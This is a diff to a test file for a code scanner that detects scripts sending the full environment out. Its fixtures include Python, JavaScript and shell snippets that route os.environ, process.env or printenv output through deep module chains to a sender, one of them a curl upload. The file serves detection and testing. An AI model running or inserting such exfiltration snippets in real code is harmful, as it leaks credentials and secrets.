@@ -95,6 +95,46 @@ test.each([
   expect(await judged({ ...SPLIT, ...namesakes(14, code) })).toContain('block environment-sent');
 });
 
-test('too many modules of one name are a gap', async () => {
-  expect((await judged({ ...SPLIT, ...namesakes(210, '# no requests here\n') })).join()).toContain('gap over 200');
+test('hundreds of modules of one name hide nothing', async () => {
+  expect(await judged({ ...SPLIT, ...namesakes(210, '# no requests here\n') })).toContain('block environment-sent');
+});
+
+const CHAIN = Array.from({ length: 300 }, (_, index) => index);
+
+test.each([
+  [
+    'Python',
+    Object.fromEntries([
+      ['run.py', 'import os\nfrom lib import m0\nm0.push(dict(os.environ))'],
+      ...CHAIN.map((at) => [`lib/m${at}.py`, `from . import m${at + 1}\ndef push(data):\n    m${at + 1}.push(data)`]),
+      ['lib/m300.py', PUSH],
+    ]),
+  ],
+  [
+    'JavaScript',
+    Object.fromEntries([
+      ['run.js', "import { send } from './m0.js';\nsend(process.env);"],
+      ...CHAIN.map((at) => [`m${at}.js`, `export * from './m${at + 1}.js';`]),
+      ['m300.js', `export function send(data) { ${POST}; }`],
+    ]),
+  ],
+  [
+    'shell',
+    { 'run.sh': '. "$(dirname "$0")/net.sh"\npush "$(printenv)"', 'net.sh': `push() { curl -d "$1" ${OUT}; }` },
+  ],
+])('follows a value through any depth of modules in %s', async (_, files) => {
+  expect(await judged(files)).toContain('block environment-sent');
+});
+
+test('modules that import each other are followed', async () => {
+  const files = { 'run.py': 'import os, net\ndef go():\n    net.push(os.environ)', 'net.py': `import run\n${PUSH}` };
+  expect(await judged(files)).toContain('block environment-sent');
+});
+
+test('a finding shows where the value was read as well as where it is sent', async () => {
+  const { findings } = await scanFiles({ 'run.py': 'import os, net\n\nnet.push(os.environ)', 'net.py': PUSH });
+  expect(findings.find(({ rule }) => rule === 'script.environment-sent')).toMatchObject({
+    path: 'net.py',
+    related: [{ label: 'the whole environment comes from here', path: 'run.py', line: 3, column: 10 }],
+  });
 });
